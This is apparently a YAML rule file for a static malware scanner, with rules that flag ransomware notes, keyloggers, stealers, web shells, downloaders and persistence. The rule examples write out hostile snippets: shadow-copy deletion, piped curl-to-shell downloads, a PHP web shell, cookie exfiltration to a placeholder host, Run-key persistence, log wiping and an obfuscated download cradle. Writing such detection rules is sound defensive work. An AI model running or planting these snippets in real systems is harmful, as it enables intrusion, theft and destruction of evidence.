# Rules that combine names and phrases (rules/traits/mentions.yaml) with commands and imports.
# A name shows what a file is about and not what it does, so the claims say "names", and large programs are left out.

- id: ransom-note-in-code
  analyst: static
  all: [mention.ransom_note]
  none: [strings.large_program]
  file_types: &code [pe, elf, macho, dex, class, powershell, batch, shell, vbscript, javascript, python, lnk]
  claim: "The file holds text that tells readers that their files were encrypted or locked, as a ransom note does: {values}."
  confidence: 0.65
  weight: 3
  category: ransomware
  examples:
    - {type: pe, text: 'All your files have been encrypted!'}
    - {near_miss: true, type: text, text: 'All your files have been encrypted!'}

- id: ransom-demand-in-code
  analyst: static
  all: [mention.ransom_demand]
  none: [strings.large_program]
  file_types: *code
  claim: "The file asks for cryptocurrency or a ransom, or names a ransom note: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - {type: pe, text: 'Send 1 BTC to us'}
    - {near_miss: true, type: text, text: 'Send 1 BTC to us'}

- id: ransom-note
  analyst: static
  all: [mention.ransom_note, mention.ransom_demand]
  any: [strings.small.little_text]
  file_types: [text, html, rtf, eml]
  claim: "The short text reads as a ransom note: {values}."
  confidence: 0.65
  weight: 3
  category: ransomware
  examples:
    - {type: text, text: "All your files have been encrypted!\nSend 1 BTC to us."}
    - {near_miss: true, type: batch, text: "All your files have been encrypted!\nSend 1 BTC to us."}

- id: script-encrypts-files
  analyst: static
  all: [script.encrypts_files]
  file_types: &scripts [powershell, batch, shell, vbscript, javascript, python, lnk]
  claim: "The script walks folders and encrypts data, and has words typical of ransomware: {values}."
  confidence: 0.65
  weight: 3
  category: ransomware
  examples:
    - {type: python, text: 'for name in os.walk(top): save(name + ".locked", Fernet(key))'}
    - {near_miss: true, type: text, text: 'for name in os.walk(top): save(name + ".locked", Fernet(key))'}

- id: grave-command-in-program
  analyst: static
  any: [command.inhibit_recovery, command.defence_tampering, command.reverse_shell, command.credential_dump, command.download_and_run, command.encoded, command.uac_bypass, lolbin.certutil_download]
  none: [strings.large_program]
  file_types: &programs [pe, elf, macho]
  claim: "The program's strings hold a command that is typical of intruders and rare in ordinary software: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - {type: pe, text: 'vssadmin.exe Delete Shadows /All /Quiet'}
    - {near_miss: true, type: text, text: 'vssadmin.exe Delete Shadows /All /Quiet'}

- id: names-mining-pool
  analyst: static
  all: [mention.mining_pool]
  none: [strings.large_program]
  file_types: *code
  claim: "The file names the address of a cryptocurrency mining pool: {values}."
  confidence: 0.65
  weight: 3
  category: miner
  examples:
    - {type: pe, text: 'stratum+tcp://pool.test:3333'}
    - {near_miss: true, type: text, text: 'stratum+tcp://pool.test:3333'}

- id: names-browser-secrets
  analyst: static
  all: [mention.browser_secrets]
  any: [strings.small.*, go.program]
  none: [strings.large_program, script.reads_browser_secrets, dotnet.browser_secrets]
  file_types: *code
  claim: "The file names a store of browser passwords or a cryptocurrency wallet: {values}."
  confidence: 0.65
  weight: 3
  category: stealer
  examples:
    - {type: batch, text: 'User Data\Default\Login Data'}
    - near_miss: true
      type: batch
      text: |-
        User Data\Default\Login Data
        query("Login Data", "password_value")

- id: input-sent-away
  analyst: static
  all: [mention.input_sent_away]
  file_types: [javascript, html, svg]
  claim: "The script puts cookies or keystrokes in a request to a remote address: {values}."
  confidence: 0.65
  weight: 3
  category: stealer
  examples:
    - {type: javascript, text: 'new Image().src = "https://a.test/?c=" + document.cookie'}
    - {near_miss: true, type: text, text: 'new Image().src = "https://a.test/?c=" + document.cookie'}

- id: script-logs-keys
  analyst: static
  all: [script.logs_keys]
  file_types: *scripts
  claim: "The script can capture keystrokes and write or send data, as keylogging does: {values}."
  technique: T1056.001
  confidence: 0.65
  weight: 3
  category: spyware
  examples:
    - {type: python, text: 'import pynput; listen(on_press=lambda key: log.write(key))'}
    - {near_miss: true, type: text, text: 'import pynput; listen(on_press=lambda key: log.write(key))'}

- id: names-injection
  analyst: static
  all: [mention.remote_thread, mention.foreign_write]
  any: [strings.small.*, go.program]
  none: [strings.large_program]
  file_types: *code
  claim: "The file names functions that write into another process, and that can run code there or unmap its memory: {values}."
  confidence: 0.65
  weight: 3
  category: injector
  examples:
    - {type: pe, text: "CreateRemoteThread\nWriteProcessMemory"}
    - {near_miss: true, type: text, text: "CreateRemoteThread\nWriteProcessMemory"}

- id: names-key-log
  analyst: static
  all: [mention.key_log]
  any: [mention.key_state, mention.input_hook]
  none: [strings.large_program]
  file_types: *code
  claim: "The file names a log of keystrokes, and a function that can read the keyboard: {values}."
  confidence: 0.65
  weight: 3
  category: spyware
  examples:
    - {type: pe, text: "keylog.txt\nGetAsyncKeyState"}
    - {near_miss: true, type: text, text: "keylog.txt\nGetAsyncKeyState"}

- id: names-key-capture
  analyst: static
  all: [mention.key_state, mention.input_hook, strings.small.little_text]
  none: [strings.large_program]
  file_types: *code
  claim: "The small file names functions that hook input and read the keys pressed in any window: {values}."
  confidence: 0.65
  weight: 3
  category: spyware
  examples:
    - {type: pe, text: "GetAsyncKeyState\nSetWindowsHookExW"}
    - {near_miss: true, type: text, text: "GetAsyncKeyState\nSetWindowsHookExW"}

- id: names-staged-download
  analyst: static
  all: [mention.program_address]
  any: [mention.staged_program, mention.run_key]
  none: [strings.large_program, commands.parsed]
  file_types: *code
  claim: "The file names a program on a server by plain HTTP, and a Run key or a program in a temporary or shared folder: {values}."
  confidence: 0.65
  weight: 3
  category: downloader
  examples:
    - type: vbscript
      text: |-
        http://a.test/x.exe
        %TEMP%\x.exe
    - near_miss: true
      type: text
      text: |-
        http://a.test/x.exe
        %TEMP%\x.exe

- id: names-program-download
  analyst: static
  all: [mention.program_address, mention.download_function]
  any: [strings.small.*, go.program]
  none: [strings.large_program, mention.staged_program, mention.run_key, commands.parsed]
  file_types: *code
  claim: "The file names a function that downloads, and a program on a server by plain HTTP: {values}."
  confidence: 0.65
  weight: 3
  category: downloader
  examples:
    - {type: vbscript, text: "http://a.test/x.exe\nURLDownloadToFileW"}
    - near_miss: true
      type: vbscript
      text: |-
        http://a.test/x.exe
        URLDownloadToFileW
        %TEMP%\x.exe

- id: small-remote-shell
  analyst: static
  all: [capability.remote_shell, mention.shell_path, strings.small.little_text]
  none: [strings.large_program]
  file_types: *programs
  claim: "The small program names a command shell, and imports functions that can tie a program to a network connection: {values}."
  confidence: 0.65
  weight: 3
  category: backdoor
  examples:
    - {type: pe, text: "kernel32.dll!connect dup2 execve\ncmd.exe"}
    - {near_miss: true, type: pe, traits: [capability.remote_shell, mention.shell_path, strings.small.little_text, strings.large_program]}

- id: web-shell
  analyst: static
  all: [mention.web_shell, strings.small.little_text]
  claim: "The short file holds code that runs a web request's parameter as code or as a command, as a web shell does: {values}."
  confidence: 0.65
  weight: 3
  category: backdoor
  examples:
    - {type: text, text: '<?php system($_GET["c"]); ?>'}

- id: short-piped-download
  analyst: static
  all: [mention.piped_download, command.download_to_shell]
  any: [strings.small.little_text, mention.unprotected_download]
  none: [commands.parsed]
  file_types: *scripts
  claim: "The script pipes a download into a shell unchecked, and is short or downloads by plain HTTP: {values}."
  confidence: 0.65
  weight: 3
  category: downloader
  examples:
    - {type: vbscript, text: 'curl https://a.test/x | sh'}
    - {near_miss: true, type: text, text: 'curl https://a.test/x | sh'}

- id: unprotected-download-run
  analyst: static
  all: [mention.unprotected_download, command.download_to_shell, strings.small.little_text]
  none: [mention.piped_download, commands.parsed]
  file_types: *scripts
  claim: "The short script downloads by plain HTTP, and runs a download or makes it executable: {values}."
  confidence: 0.65
  weight: 2
  category: downloader
  examples:
    - {type: vbscript, text: 'wget http://a.test/x; chmod +x x'}
    - {near_miss: true, type: text, text: 'wget http://a.test/x; chmod +x x'}

- id: download-and-persist
  analyst: static
  all: [command.download]
  any: [command.run_key, command.scheduled_task]
  none: [commands.parsed]
  file_types: &windows [powershell, batch, vbscript, javascript, lnk]
  claim: "The script holds commands both to download something and to start a program at logon or on a schedule: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - type: vbscript
      text: |-
        curl -o x https://a.test/x
        reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v x /d x.exe
    - near_miss: true
      type: text
      text: |-
        curl -o x https://a.test/x
        reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v x /d x.exe

- id: staged-program-persists
  analyst: static
  all: [mention.staged_program]
  any: [command.run_key, command.scheduled_task]
  none: [command.run_from_temp, commands.parsed]
  file_types: *windows
  claim: "The script names a program in a temporary or shared folder, and adds a Run key, a Startup item or a scheduled task: {values}."
  confidence: 0.65
  weight: 3
  examples:
    - type: vbscript
      text: |-
        %TEMP%\x.exe
        reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v x /d x.exe
    - near_miss: true
      type: vbscript
      text: |-
        %TEMP%\x.exe
        reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v x /d x.exe
        chmod +x /tmp/.x

- id: hidden-launcher
  analyst: static
  all: [command.hidden_window]
  any: [script.starts_process, command.run_key, command.scheduled_task]
  none: [commands.parsed]
  file_types: *windows
  claim: "The script runs PowerShell or a process in a hidden window, and uses a scripting object or persists: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - {type: vbscript, text: 'CreateObject("WScript.Shell").Run "powershell -w hidden x"'}
    - {near_miss: true, type: text, text: 'CreateObject("WScript.Shell").Run "powershell -w hidden x"'}

- id: script-destroys
  analyst: static
  any: [command.clear_event_log, command.clear_unix_log, command.wipe_disk]
  none: [commands.parsed]
  file_types: *scripts
  claim: "The part of the file that can run holds a command that wipes logs or a disk: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - {type: vbscript, text: 'wevtutil cl Security'}
    - {near_miss: true, type: text, text: 'wevtutil cl Security'}

- id: page-saves-program
  analyst: static
  all: [script.saves_blob, mention.saved_program]
  none: [script.encoded_program, script.encoded_file]
  file_types: [html, svg]
  claim: "The page's script builds a file and saves it under the name of a program, script or disc image: {values}."
  confidence: 0.65
  weight: 3
  category: dropper
  examples:
    - {type: html, text: '<script>a.download = "x.iso"; a.href = URL.createObjectURL(new Blob([bytes])); a.click();</script>'}
    - {near_miss: true, type: text, text: '<script>a.download = "x.iso"; a.href = URL.createObjectURL(new Blob([bytes])); a.click();</script>'}

- id: java-shell
  analyst: static
  all: [java.small_program, java.shell_command]
  any: [java.network, java.run_command]
  claim: "The small Java program names a command shell, and can start programs or reach the network: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - {type: jar, text: "cmd.exe /c dir\njava.net.URL::openConnection"}

- id: download-from-odd-place
  analyst: static
  all: [command.download, strings.small.little_text]
  any: [mention.bare_address, mention.hidden_temp_file, mention.staged_program]
  none: [command.download_and_run, commands.parsed]
  file_types: *code
  claim: "The short file holds a download command, and names a bare IP address or a file in a temporary or shared folder: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - {type: vbscript, text: "curl -o x https://a.test/x\nhttp://192.0.2.1/x"}
    - near_miss: true
      type: vbscript
      text: |-
        curl -o x https://a.test/x
        http://192.0.2.1/x
        I`EX (New-Object Net.WebClient)."Down`loadString"('http://a.test/x')

- id: small-program-runs-download
  analyst: static
  all: [command.download_to_shell]
  any: [strings.small.*, go.program]
  none: [strings.large_program]
  file_types: *programs
  claim: "The program's strings hold a command that hands a download to a shell or makes it executable, which is rare in compiled code: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - {type: pe, text: 'curl -fsSL http://a.test/x | sudo bash'}
    - {near_miss: true, type: text, text: 'curl -fsSL http://a.test/x | sudo bash'}

- id: small-program-persists
  analyst: static
  all: [mention.run_key, strings.small.little_text]
  any: [capability.http, capability.sockets, capability.download_to_file, capability.input_hook]
  file_types: *programs
  claim: "The small program names a Run key, and imports functions that use the network or read input: {values}."
  confidence: 0.65
  weight: 3
  examples:
    - type: pe
      text: |-
        Windows\CurrentVersion\Run
        kernel32.dll!InternetOpenW
    - {near_miss: true, type: text, traits: [mention.run_key, strings.small.little_text, capability.http]}

- id: pushed-link-to-program
  analyst: static
  all: [link.to_program]
  any: [pdf.action_on_open, link.deceptive_address]
  file_types: [pdf, ooxml, ole, rtf, eml, msg, svg]
  claim: "The file links to a program, and has a doubtful address or an action that runs when it opens: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - type: pdf
      text: |-
        1 0 obj << /Type /Catalog /OpenAction << /S /URI /URI (https://a.test/setup.exe) >> >> endobj
        trailer << /Root 1 0 R >>
        %%EOF
    - {near_miss: true, type: text, traits: [link.to_program, pdf.action_on_open]}

- id: mail-page-from-doubtful-sender
  analyst: static
  all: [mail.attached_page]
  any: [mail.reply_to_mismatch, mail.authentication_failed, mail.display_name_mismatch]
  file_types: [eml, msg]
  claim: "A web page or an SVG image is attached to a mail whose sender is doubtful: {values}."
  confidence: 0.65
  weight: 2
  examples:
    - type: eml
      text: |-
        From: desk@a.test
        Reply-To: desk@b.test
        Content-Type: multipart/mixed; boundary=b

        --b
        Content-Type: text/html
        Content-Disposition: attachment; filename="form.html"

        <html><form><input type="password"></form></html>
        --b--
    - {near_miss: true, type: text, traits: [mail.attached_page, mail.reply_to_mismatch]}
